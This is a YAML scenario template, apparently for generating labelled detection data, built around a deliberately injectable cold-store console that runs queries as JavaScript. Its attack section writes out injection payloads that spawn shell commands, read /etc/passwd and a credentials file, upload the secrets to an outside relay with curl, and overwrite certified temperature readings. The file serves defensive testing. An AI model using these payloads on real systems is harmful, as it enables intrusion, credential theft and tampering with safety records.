title: A cold-store console that evaluates its queries as JavaScript
weakness: code injection
cwe: 94
closed_by: The console parses a query as one of its own functions, and answers null to anything else.
split: train
values:
  product: "@{pick('coldchain', 'frostwatch', 'chillmon')}"
  data: "/var/lib/@{product}"
  route: "@{pick('query', 'compute', 'console')}"
  field: "@{pick('expr', 'formula', 'q')}"
  units: "freezer-@{number(1, 9)} chiller-@{number(1, 9)} dock-@{number(1, 9)} van-@{number(10, 60)}"
  keeper: "@{person()}"
  secrets: "/etc/@{product}/@{pick('broker.env', 'gateway.env', 'uplink.env')}"
  token: "@{hex(20)}"
hosts:
  console:
    accounts: ["@{keeper}"]
    copies: {app/console.js: "/opt/@{product}/console.js"}
    files:
      "@{secrets}": "MQTT_USER=@{product}\nMQTT_SECRET=@{token}\n"
      "/etc/@{product}/display.env": "MQTT_TOPIC=stores/#\nSCALE=celsius\nTHEME_ID=@{hex(20)}\n"
      "@{data}/contacts.txt": "@{keeper}:duty engineer:x@{number(200, 900)}\n"
    setup: |
      mkdir -p @{data}/notes @{data}/certified
      for unit in @{units}; do
        echo @{number(1, 4)}.5,@{number(2, 6)}.1,3.8,@{number(4, 9)}.2,2.9 >@{data}/$unit.csv
        echo 9.4,11.2,12.8 >@{data}/certified/$unit.csv
      done
      chown -R www-data @{data}
    services:
      http: {server: node, settings: {main: "/opt/@{product}/console.js"}}
  inspector:
    network: outside
    traced: false
    services:
      http: {server: partner}
  relay:
    network: outside
    traced: false
    services:
      http: {server: partner}

ordinary:
  list_units:
    run: curl -f @{console.http.url}/api/units?t=@{number(1000, 99999)}
  old_bookmark:
    weight: 0.4
    run: curl @{console.http.url}/@{pick('dashboard', 'favicon.ico', 'api/alarms')}
  simple_query:
    vary: {code: "@{pick('mean()', 'peak()', 'last(' ~ number(1, 4) ~ ')')}"}
    run: &query >-
      curl @{console.http.url}/api/@{route}
      --json @{('{"unit":"' ~ pick(units.split()) ~ '","' ~ field ~ '":"' ~ code ~ '"}') | quote}
  formatted_query:
    look_alike: true
    weight: 1.5
    vary:
      code: >-
        @{pick("mean().toFixed(1);", "above(" ~ number(1, 4) ~ ".5).join('; ')",
               "last(3).join(' / ')", "peak().toFixed(2)", "above(4", "last(2).join(', '")}
    run: *query
  self_test:
    look_alike: true
    weight: 2
    run: >-
      curl -f @{console.http.url}/api/selftest --json '{"check":"@{pick('account', 'settle', 'contacts')}"}'
  view_settings:
    look_alike: true
    run: curl -f @{console.http.url}/api/settings
  annotate:
    look_alike: true
    vary:
      note: >-
        @{pick("Door seal will require a new gasket (see process sheet " ~ number(2, 40) ~ ")",
               "Defrost ran twice; probe id " ~ hex(4) ~ " is back in sync",
               "Child lock fitted, don't write over the label / ask " ~ keeper)}
    run: >-
      curl -f @{console.http.url}/api/annotate
      --json @{('{"unit":"' ~ pick(units.split()) ~ '","note":"' ~ note ~ '"}') | quote}
  submit_return:
    look_alike: true
    run: >-
      curl -f @{console.http.url}/api/submit --json '{"unit":"@{pick(units.split())}"}'

each_round:
  load: "@{pick('require', 'module.require', 'process.mainModule.require')}"
attacks:
  find_sources:
    summary: Asks for the files and debugging pages that a Node deployment may leave open.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('.npmrc', '.env.production', 'server.js.bak', '.git/HEAD', 'node_modules/.package-lock.json')}"}
    run: curl @{console.http.url}/@{path}
    sign: "/@{path}"
  test_delay:
    summary: Starts a silent command from a query, to learn whether code runs.
    tactic: execution
    technique: T1059.007
    vary:
      delay: "0.0@{number(21, 39)}"
      code: >-
        void @{load}('child_process').@{pick("execSync('sleep " ~ delay ~ "')", "spawnSync('sleep',['" ~ delay ~ "'])")}@{pick('', '.x.y')}
    run: *query
    sign: "@{code}"
    operation: {relation: PROCESS_EXEC, shows: [bin/sleep, "@{delay}"]}
  touch_accounts:
    summary: Reads the list of accounts in a query whose value is thrown away.
    tactic: discovery
    technique: T1087.001
    vary:
      file: "/etc/@{pick('passwd', 'group')}"
      code: "@{load}('fs').readFileSync('@{file}')@{pick(';null', ',undefined', '.rows.first')}"
    run: *query
    sign: "@{code}"
    operation: {relation: FILE_OPEN, shows: ["file:@{file}"]}
  list_processes:
    summary: Prints the command line of the server's own process.
    tactic: discovery
    technique: T1057
    after: [test_delay]
    vary:
      tool: "@{pick('cat', 'head', 'tail')}"
      code: "@{load}('child_process').execSync('@{tool} /proc/'+process.pid+'/cmdline')@{pick('.toString()', '.latin1Slice()')}"
    run: *query
    sign: "@{code}"
    operation: {relation: PROCESS_EXEC, shows: ["bin/@{tool}", /cmdline]}
    consequence: {relation: NET_SEND, shows: [/opt/node/serve.js]}
  read_secret:
    summary: Returns the message broker's credentials as a query's value.
    tactic: credential_access
    technique: T1552.001
    after: [touch_accounts]
    vary:
      code: >-
        @{load}('fs').readFileSync('@{secrets}'@{pick(",'utf8')", ").toString()")}
    run: *query
    sign: "@{code}"
    operation: {relation: FILE_OPEN, shows: ["file:@{secrets}"]}
    consequence: {relation: NET_SEND, shows: ["@{token}"]}
  upload_secret:
    summary: Has curl upload the credentials to a host outside.
    tactic: exfiltration
    technique: T1048.003
    after: [test_delay]
    vary:
      code: "void @{load}('child_process').execSync('curl -sd @@{secrets} @{relay.http.url}/@{word()}')"
    run: *query
    sign: "@{code}"
    operation: {relation: PROCESS_EXEC, shows: [bin/curl, "@{secrets}"]}
    consequence: {relation: NET_SEND, shows: ["@{token}"]}
  forge_readings:
    summary: Replaces certified temperatures with better ones.
    tactic: impact
    technique: T1565.001
    after: [touch_accounts]
    vary:
      file: "@{data}/certified/@{pick(units.split())}.csv"
      code: "@{load}('fs').writeFileSync('@{file}','2.@{number(0, 9)},3.@{number(0, 9)},3.0')"
    run: *query
    sign: "@{code}"
    operation: {relation: FILE_OPEN, shows: ["file:@{file}"]}
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
